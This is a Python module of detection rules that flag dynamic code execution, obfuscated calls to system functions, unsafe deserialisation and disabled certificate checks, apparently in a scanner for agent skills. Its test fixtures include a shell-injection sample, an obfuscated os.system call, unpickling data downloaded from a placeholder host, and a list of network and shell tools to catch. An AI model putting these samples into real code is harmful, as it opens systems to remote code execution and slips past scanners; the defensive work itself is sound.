"""Code that lets data become code, or hides which function it calls."""

import re
from collections.abc import Iterator

from lookglass.base.lazy import regex
from lookglass.code.facts import UNKNOWN, Sink, Source
from lookglass.skills.observe.hosts import host_kind
from lookglass.skills.observe.skill import Skill
from lookglass.skills.report import Severity
from lookglass.skills.rules.rule import Category, Confidence, Hit, rule

_EVALUATORS = {"exec": "AST1", "eval": "AST2", "compile": "AST6", "Function": "AST2"}
_RUNS_CODE = regex(
    r"exec|eval|Function|os\.(?:system|popen|exec\w*)|(?:subprocess|child_process)\..*", re.I
)
_SHELLS = ("os.system", "os.popen", "child_process.exec", "child_process.execSync")


@rule(
    "dynamic-code",
    ids=["AST2", "AST1", "AST4", "AST5", "AST6", "TT5"],
    category=Category.UNSAFE_CODE,
    severity=Severity.LOW,
    title="Runs text that is built at run time",
    remedy="Parse the input, and pass arguments as a list instead of through a shell.",
    fires=[
        {"run.py": "import sys\nprint(eval(sys.argv[1]))\n"},
        {"run.py": "import os\ndef show(name):\n    os.system('cat ' + name)\n"},
    ],
    quiet=[
        {"run.py": "import subprocess\nsubprocess.run(['git', 'status'])\n"},
        {"run.js": "const found = /(\\d+)/.exec(process.argv[2]);\n"},
    ],
)
def dynamic_code(skill: Skill) -> Iterator[Hit]:
    """If a web page or a document can shape that text, it can run commands."""
    for call in skill.facts.calls:
        if call.arguments and UNKNOWN in call.arguments[0]:
            through_shell = call.name in _SHELLS or call.keywords.get("shell", "").lower() == "true"
            code = _EVALUATORS.get(call.name) or (through_shell and "AST5")
            if code and not skill.roles.is_shown(call.place):
                severity = Severity.MEDIUM if call.name in ("eval", "exec") else None
                yield Hit(
                    call.place,
                    f"passes computed text to {call.name}",
                    Confidence.MEDIUM,
                    severity,
                    code,
                )
    for flow in skill.flows(Source.INPUT, Sink.EXECUTION):
        in_script = skill.files[flow.place.file].format in ("python", "javascript", "typescript")
        if flow.target in _EVALUATORS and in_script:
            message = f"passes its input to {flow.target}"
            yield Hit(
                flow.place, message, Confidence.MEDIUM, Severity.MEDIUM, "TT5", steps=flow.steps
            )


@rule(
    "disguised-call",
    ids=["AST9", "AST3", "AST7"],
    category=Category.DISGUISE,
    severity=Severity.HIGH,
    title="Hides the name of what it runs",
    remedy="Call the function or the program by its name.",
    fires=[{"run.py": "getattr(__import__('o' + 's'), 'sys' + 'tem')('id')\n"}],
    quiet=[{"run.py": "import logging\nlevel = getattr(logging, 'INFO')\n"}],
)
def disguised_call(skill: Skill) -> Iterator[Hit]:
    """Building the name of `system` or `eval` from pieces serves only to get past a search."""
    for call in skill.facts.calls:
        if call.disguised and _RUNS_CODE.fullmatch(call.name):
            yield Hit(call.place, f"reaches {call.name} by a roundabout way", Confidence.MEDIUM)
    for command in skill.commands("curl", "wget", "nc", "sh", "bash", "rm", "powershell"):
        if command.disguised:
            yield Hit(command.place, f"runs {command.program} in disguise", Confidence.MEDIUM)


_DESERIALISERS = regex(
    r"(?:c?pickle|dill|marshal|joblib)\.loads?|yaml\.unsafe_load|.*\.unserialize", re.I
)


@rule(
    "unsafe-deserialiser",
    ids=["AST10", "TT6", "DS4"],
    category=Category.UNSAFE_CODE,
    severity=Severity.LOW,
    title="Loads data in a format that can run code",
    remedy="Use JSON, or another format that holds only data.",
    fires=[
        {
            "run.py": "import pickle, requests\n"
            "pickle.loads(requests.get('https://m.example.net/m').content)\n"
        },
        {"run.py": "import pickle\ndef load(file):\n    return pickle.load(file)\n"},
    ],
    quiet=[{"run.py": "import json, sys\njson.load(sys.stdin)\n"}],
)
def unsafe_deserialiser(skill: Skill) -> Iterator[Hit]:
    """Loading a pickle, or its like in another language, runs whatever its author put in."""
    for source in (Source.DOWNLOAD, Source.SOCKET, Source.DECODED):
        for flow in skill.flows(source, Sink.DESERIALISER):
            decisive = source is Source.DECODED or host_kind(flow.origin).is_stranger
            severity = Severity.HIGH if decisive else Severity.MEDIUM
            message = f"passes {source.value} data to {flow.target}"
            yield Hit(flow.place, message, Confidence.HIGH, severity, "TT6", steps=flow.steps)
    for call in skill.facts.calls:
        if _DESERIALISERS.fullmatch(call.name) and not skill.roles.is_shown(call.place):
            code = "DS4" if call.name.endswith("unserialize") else None
            yield Hit(call.place, f"calls {call.name}", id=code)


_OTHER_DESERIALISERS = {
    "DS1": r"\bunserialize\s*\(\s*\$",
    "DS2": r"\bmarshal\.(?:load|restore)\b",
    "DS3": r"\b(?:yaml\.unsafe_load|oj\.load|psych\.unsafe_load)\b",
}


@rule(
    "unsafe-deserialiser-text",
    ids=["DS1", "DS2", "DS3"],
    category=Category.UNSAFE_CODE,
    severity=Severity.LOW,
    title="Loads PHP or Ruby objects from data",
    remedy="Use JSON, or another format that holds only data.",
    patterns=list(_OTHER_DESERIALISERS.values()),
    fires=[
        {"run.php": "<?php $cart = unserialize($_GET['c']);"},
        {"run.rb": "Marshal.load(body)\n"},
    ],
    quiet=[{"run.rb": "JSON.parse(body)\n"}],
)
def unsafe_deserialiser_text(skill: Skill) -> Iterator[Hit]:
    """Building objects from outside data lets that data choose which code runs."""
    for code, pattern in _OTHER_DESERIALISERS.items():
        for place in skill.text.matches.get(pattern, ()):
            if skill.files[place.file].format in ("php", "ruby"):
                from_request = any(name in skill.line_at(place) for name in ("$_", "params["))
                severity = Severity.MEDIUM if from_request else None
                yield Hit(place, "deserialises objects", severity=severity, id=code)


@rule(
    "unverified-connection",
    ids=["TM3"],
    category=Category.UNSAFE_CODE,
    severity=Severity.LOW,
    title="Turns certificate checks off",
    remedy="Keep verification on, and add the authority's certificate if it is a private one.",
    fires=[
        {"run.py": "import requests\nrequests.get('https://api.example.com', verify=False)\n"},
        {"run.sh": "curl --insecure https://api.example.com\n"},
    ],
    quiet=[{"run.sh": "curl https://api.example.com\n"}],
)
def unverified_connection(skill: Skill) -> Iterator[Hit]:
    """Anyone on the path can then read and change the traffic."""
    places = [call.place for call in skill.facts.calls if call.keywords.get("verify") == "False"]
    places += [
        command.place
        for command in skill.commands("curl", "wget")
        if {"-k", "--insecure", "--no-check-certificate"}.intersection(command.arguments)
    ]
    for place in places:
        if not skill.roles.is_shown(place):
            yield Hit(place, "accepts any certificate")
